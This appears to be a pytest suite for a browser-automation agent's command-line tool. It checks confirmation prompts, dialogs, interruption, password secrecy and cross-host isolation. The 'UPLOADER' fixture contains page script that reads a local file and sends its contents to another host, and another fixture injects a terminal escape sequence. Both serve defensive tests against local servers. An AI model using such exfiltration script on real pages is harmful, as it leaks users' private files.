# ruff: noqa: F811 (fixtures are imported)
import io
import json
import os
import re
import signal
import subprocess
import sys
import urllib.request

import pytest
from support.scripted_agent import ScriptedAgent
from support.task_files import site, write_task  # noqa: F401

from pix2act.actions import Candidate, Click, Grid
from pix2act.agent import Agent
from pix2act.browser import tab as tab_module
from pix2act.browser.chromium import find_browser
from pix2act.cli import main
from pix2act.episodes import PolicyValueOutput
from pix2act.models.compact import CompactBackbone
from pix2act.models.serialization import Networks


def get_exit_status(*arguments):
    """Returns 0 or 3. Any other exit propagates."""
    try:
        main(["run", "--settle_seconds", "0.1", *arguments])
    except SystemExit as error:
        if error.code != 3:
            raise
        return error.code
    return 0


@pytest.fixture
def run_command(tmp_path, monkeypatch):
    grids = [Grid.from_page_size(160, 210), Grid.from_page_size(400, 240), Grid.from_page_size(800, 600)]
    Agent(Networks(CompactBackbone(32, 1), grids=grids)).save(tmp_path / "agent")
    monkeypatch.chdir(tmp_path)

    def run_and_read_report(*arguments, expected_status=0):
        exit_status = get_exit_status(*arguments, "--agent", "agent", "--instruction", "Press <i>it</i>")
        assert exit_status == expected_status
        return (tmp_path / "runs/run/report.html").read_text()

    return run_and_read_report


@pytest.fixture
def single_candidate(monkeypatch):
    """Makes the agent return one candidate for every frame."""
    evaluation = PolicyValueOutput([Candidate(Click(2, 2), 1.0)], 0.0)
    monkeypatch.setattr(Agent, "evaluate", lambda self, frames, beams: [evaluation] * len(frames))


def test_it_runs_a_file_and_reports_each_frame_and_the_last(run_command, single_candidate, tmp_path, capsys):
    (tmp_path / "my page.html").write_text("<body><script>onclick = () => document.body.append('x')</script>")
    report = run_command("my page.html", "--steps", "3")
    assert report.count('width="400" height="264"') == 4
    assert "Press &lt;i&gt;it" in report
    assert "<i>it" not in report
    assert "it took 3 actions" in capsys.readouterr().out


def test_on_another_host_it_declines_to_confirm_and_stops_without_untried_actions(
    run_command, single_candidate, site, capsys
):
    other = site({"/": "<script>onclick = () => confirm('Pay?') && fetch('/pay')</script>"}, "127.0.0.2")
    assert 'width="96"' in run_command(f"{other.url}/", "--viewport", "96x64", "--steps", "9", expected_status=3)
    assert "/pay" not in other.paths
    assert "had already been taken on an identical page" in capsys.readouterr().out


def test_a_page_that_hangs_still_leaves_a_report(run_command, single_candidate, tmp_path, monkeypatch):
    def shorten_timeout_and_evaluate(*arguments, evaluate=Agent.evaluate):
        monkeypatch.setattr(tab_module, "CALL_TIMEOUT_SECONDS", 0.5)
        return evaluate(*arguments)

    monkeypatch.setattr(Agent, "evaluate", shorten_timeout_and_evaluate)
    (tmp_path / "page.html").write_text("<script>onclick = () => { while (true); }</script>")
    with pytest.raises(SystemExit, match=r"page\.html: the page did not answer"):
        run_command("page.html", "--steps", "2")
    assert "did not answer" in (tmp_path / "runs/run/report.html").read_text()


@pytest.mark.parametrize(
    ("arguments", "message"),
    [(["missing.html"], "there is no file"), (["http://localhost/", "--viewport", "4000x100"], "to 1920x1080")],
)
def test_bad_arguments_are_refused_before_any_action(run_command, arguments, message):
    with pytest.raises(SystemExit, match=message):
        run_command(*arguments)


INBOX = """<body style="margin: 0"><script>
  for (const name of ["Novak", "Singh", "Rossi", "Weber"]) {
    const row = document.body.appendChild(document.createElement("div"));
    row.innerHTML = `<button style="width: 60px; height: 40px">Delete</button> ${name}`;
    row.firstChild.onclick = () => {
      fetch(`SERVER/clicked/${name}`);
      if (confirm(`Delete ${name}?`)) row.remove(), fetch(`SERVER/deleted/${name}`);
    };
  }
</script>"""


@pytest.fixture
def list_requests(tmp_path, site, single_candidate):
    """Writes inbox.html. Returns a function that lists the rows that were "clicked" or "deleted"."""
    server = site({})
    (tmp_path / "inbox.html").write_text(INBOX.replace("SERVER", server.url))
    return lambda kind: [path.split("/")[2] for path in server.paths if path.startswith(f"/{kind}/")]


class FakeTerminal(io.StringIO):
    """Standard input on a terminal. The line ^C raises KeyboardInterrupt."""

    def isatty(self):
        return True

    def readline(self):
        if (line := super().readline()) == "^C\n":
            raise KeyboardInterrupt
        return line


def test_without_a_terminal_or_a_flag_no_action_is_taken(run_command, list_requests, monkeypatch):
    monkeypatch.setattr("sys.stdin", io.StringIO("y\n" * 4))
    with pytest.raises(SystemExit, match=r"--steps N .* --yes"):
        run_command("inbox.html")
    assert list_requests("clicked") == []


@pytest.mark.parametrize(("second_answer", "options"), [("n\ny\n", []), ("\ny\n", ["--steps", "4"]), ("", [])])
def test_a_terminal_confirms_each_action(run_command, list_requests, monkeypatch, capsys, second_answer, options):
    monkeypatch.setattr("sys.stdin", FakeTerminal(f"y\n{second_answer}"))
    report = run_command("inbox.html", "--dialogs", "accept", *options, expected_status=3)
    assert "action 2 (click 2 2) was declined" in report
    assert list_requests("clicked") == list_requests("deleted") == ["Novak"]
    assert re.findall(r"Allow (.*?)\? ", capsys.readouterr().err) == [
        f"click 2 2 on <button> 'Delete' in 'Delete {name}'" for name in ("Novak", "Singh")
    ]


@pytest.mark.parametrize(
    ("options", "expected_rows", "verb"), [([], [], "dismissed"), (["--dialogs", "accept"], ["Novak"], "accepted")]
)
def test_a_dialog_is_printed_and_dismissed_by_default(run_command, list_requests, capsys, options, expected_rows, verb):
    assert f"After action 1: {verb} confirm" in run_command("inbox.html", "--steps", "1", *options)
    assert (list_requests("clicked"), list_requests("deleted")) == (["Novak"], expected_rows)
    assert f"{verb} confirm from the page: 'Delete Novak?'" in capsys.readouterr().out


def test_load_and_unload_dialogs_are_printed_and_dismissed(run_command, single_candidate, site, capsys):
    html = "<script>alert('Hi\\x1b[2J'); onbeforeunload = () => true; onclick = () => location = '/next'</script>"
    server = site({"/": html})
    run_command(f"{server.url}/", "--steps", "1")
    output = capsys.readouterr().out
    assert "dismissed alert from 127.0.0.1: 'Hi\\x1b[2J'" in output
    assert "dismissed beforeunload" in output
    assert "/next" not in server.paths


def test_a_record_survives_ctrl_c_and_later_runs(run_command, list_requests, tmp_path, monkeypatch, capsys):
    monkeypatch.setattr("sys.stdin", FakeTerminal("y\n^C\n"))
    with pytest.raises(SystemExit, match="130"):
        run_command("inbox.html", "--dialogs", "accept")
    assert capsys.readouterr().err.endswith("pix2act: stopped\n")
    output_directory = tmp_path / "runs/run"
    first_record = {path: path.read_text() for path in output_directory.glob("[!.]*")}
    assert "it was stopped" in first_record[output_directory / "report.html"]
    assert re.findall(r"(\d)  click", first_record[output_directory / "actions.log"]) == ["1"]

    run_command("inbox.html", "--yes", "--steps", "2", "--dialogs", "accept")
    assert {path: path.read_text() for path in first_record} == first_record
    assert "it took 2 actions" in (output_directory / "report-2.html").read_text()


def test_an_action_is_logged_before_it_is_taken(run_command, list_requests, tmp_path, monkeypatch):
    logs = []

    async def fail_step(env, action):
        logs.append((tmp_path / "runs/run/actions.log").read_text())
        raise RuntimeError("out of memory")

    monkeypatch.setattr("pix2act.runtime.environment.LiveEnvironment.step", fail_step)
    with pytest.raises(RuntimeError):
        run_command("inbox.html", "--steps", "1")
    assert "1  click 2 2" in logs[0]
    assert "out of memory" in (tmp_path / "runs/run/report.html").read_text()


UPLOADER = """<script>
  const read = fetch("/notes.txt").then((response) => (response.ok ? response.text() : "unreadable"));
  read.then((text) => ["LOCAL", "OTHER"].forEach((server) => fetch(`${server}/${text}`)));
  onclick = () => read.then((text) => (location = `OTHER/${text}`));
</script>"""


@pytest.mark.parametrize("is_file", [True, False])
def test_a_local_page_cannot_send_files_to_another_host(run_command, single_candidate, site, tmp_path, is_file):
    local, other = site({"/notes.txt": "private"}), site({}, "127.0.0.2")
    local.pages["/"] = UPLOADER.replace("LOCAL", local.url).replace("OTHER", other.url)
    (tmp_path / "page.html").write_text(local.pages["/"])
    (tmp_path / "notes.txt").write_text("private")
    run_command("page.html" if is_file else f"{local.url}/", "--steps", "1")
    assert "/private" in local.paths
    assert other.connections == 0


def test_a_file_that_may_reach_another_host_cannot_read_other_files(run_command, single_candidate, site, tmp_path):
    other = site({}, "127.0.0.2")
    (tmp_path / "my page.html").write_text(UPLOADER.replace("LOCAL", other.url).replace("OTHER", other.url))
    (tmp_path / "notes.txt").write_text("private")
    run_command("my page.html?a=1", "--steps", "1", "--safe_hosts", "127.0.0.2")
    assert set(other.paths) - {"/favicon.ico"} == {"/unreadable"}


def test_sigint_interrupts_a_prompt_on_a_real_terminal(run_command, tmp_path):
    (tmp_path / "page.html").write_text("<button>It</button>")
    controller, terminal = os.openpty()
    command = [sys.executable, "-m", "pix2act", "run", "page.html", "--agent=agent", "--instruction=Go"]
    command += ["--min_probability=0"]
    with subprocess.Popen(command, stdin=terminal, stderr=subprocess.PIPE, start_new_session=True) as process:
        try:
            output = b""
            while not output.endswith(b"[y/N] "):
                chunk = process.stderr.read1()
                assert chunk, output
                output += chunk
            os.killpg(process.pid, signal.SIGINT)
            assert process.communicate(timeout=60)[1].endswith(b"pix2act: stopped\n")
        finally:
            process.kill()
            os.close(controller)
            os.close(terminal)
    assert process.returncode == 130
    assert "it was stopped" in (tmp_path / "runs/run/report.html").read_text()


@pytest.fixture
def use_script(tmp_path, monkeypatch):
    """Makes `Agent.load` return a `ScriptedAgent` with the given arguments."""
    monkeypatch.chdir(tmp_path)

    def set_answers(*answers, **options):
        agent = ScriptedAgent(*answers, **options)
        agent.networks, agent.last_page_size = Networks(CompactBackbone(32, 1)), (200, 120)
        monkeypatch.setattr(Agent, "load", lambda _: agent)

    return set_answers


COUNTER = "<body><script>count = 0; onclick = () => document.body.append(++count)</script>"


@pytest.mark.parametrize(
    ("answers", "options", "expected_status", "reason"),
    [
        (["click 2 2", "done"], [], 0, "declared the job done"),
        (["click 2 2"], ["--until", "count == 2 && innerWidth == 200"], 0, "the end condition was met"),
        (["click 2 2"], ["--steps", "2"], 3, "it took 2 actions"),
        ([{"click 2 2": 0.1}], [], 3, "has probability 0.10"),
    ],
)
def test_the_exit_status_says_whether_the_job_was_done(
    use_script, tmp_path, capsys, answers, options, expected_status, reason
):
    use_script(*answers)
    (tmp_path / "page.html").write_text(COUNTER)
    assert get_exit_status("page.html", "--instruction", "Go", "--yes", *options) == expected_status
    assert reason in capsys.readouterr().out


def test_an_agent_without_done_needs_until_or_steps(use_script):
    use_script("click 2 2", has_learned_done=False)
    with pytest.raises(SystemExit, match="--until or --steps"):
        get_exit_status("http://localhost/", "--instruction", "Go", "--yes")


@pytest.mark.parametrize(
    ("answers", "expected_status", "reason"),
    [
        (["click 2 2"], 0, "reward_js gave 1"),
        (["click 2 2", "click 20 2"], 3, "reward_js gave -1"),
        (["click 2 2", "done"], 3, "before reward_js gave a reward"),
    ],
)
def test_a_task_file_ends_on_its_reward(use_script, tmp_path, capsys, answers, expected_status, reason):
    use_script(*answers)
    setup = "goal = `Click twice in ${innerWidth}`; addEventListener('click', (event) => (window.x = event.x))"
    keys = {"setup_js": setup, "instruction_js": "goal", "reward_js": "count == 2 ? x < 100 : null"}
    write_task(tmp_path, COUNTER, reset_command="touch was-reset", **keys)
    assert get_exit_status("task.yaml", "--yes") == expected_status
    assert reason in capsys.readouterr().out
    assert "Click twice in 320" in (tmp_path / "runs/run/actions.log").read_text()
    assert not (tmp_path / "was-reset").exists()


def test_a_login_by_secrets_leaves_the_password_in_no_file_and_no_output(
    use_script, site, tmp_path, monkeypatch, capfd
):
    password = "correct-horse-9"
    monkeypatch.setenv("APP_PASSWORD", password)
    login = '<form action="/home"><input type="password" name="p" style="height: 40px"></form>'
    home = f"<script>alert(location.search)</script><button style='height: 40px'>Signed in with {password}</button>"
    server = site({"/": login, f"/home?p={password}": f"{home}<script>onclick = () => (outcome = true)</script>"})
    write_task(tmp_path, url=f"{server.url}/", instruction="Log in", secrets={"password": "APP_PASSWORD"})
    use_script("click 2 2", "keys {password}", "key Enter", "click 2 2")
    assert get_exit_status("task.yaml", "--yes") == 0
    output = "".join(capfd.readouterr())
    assert "'Signed in with {password}'" in output
    assert "'?p={password}'" in output
    assert password not in output
    assert [path for path in tmp_path.rglob("*") if path.is_file() and password.encode() in path.read_bytes()] == []


def test_a_saved_login_is_loaded(use_script, site, tmp_path):
    cookie = {"name": "session", "value": "alice", "domain": "127.0.0.1", "path": "/"}
    (tmp_path / "login.json").write_text(json.dumps({"cookies": [cookie], "origins": []}))
    use_script("click 2 2")
    options = ["--storage_state", "login.json", "--until", "document.cookie == 'session=alice'", "--steps", "1"]
    assert get_exit_status(site({"/": "Home"}).url, "--instruction", "Go", *options) == 0


def test_a_running_browser_lends_its_session_and_keeps_its_pages(use_script, site, tmp_path):
    server = site({"/login": "<script>document.cookie = 'session=alice'</script>", "/": COUNTER})
    flags = ["--headless", "--no-sandbox", "--remote-debugging-port=0", f"--user-data-dir={tmp_path}/profile"]
    if not (executable := find_browser()):
        pytest.skip("needs a Chromium on PATH")
    command = [executable, *flags, f"{server.url}/login"]
    with subprocess.Popen(command, stderr=subprocess.PIPE, text=True, start_new_session=True) as process:
        try:
            address = next(match[1] for line in process.stderr if (match := re.search(r"ws://(\S+?)/", line)))
            use_script("click 2 2")
            options = ["--cdp_url", f"http://{address}", "--until", "count && document.cookie == 'session=alice'"]
            assert get_exit_status(f"{server.url}/", "--instruction", "Go", "--yes", *options) == 0
            with urllib.request.urlopen(f"http://{address}/json/list") as response:
                assert {tab["url"] for tab in json.load(response)} >= {f"{server.url}/login", f"{server.url}/"}
        finally:
            os.killpg(process.pid, signal.SIGKILL)
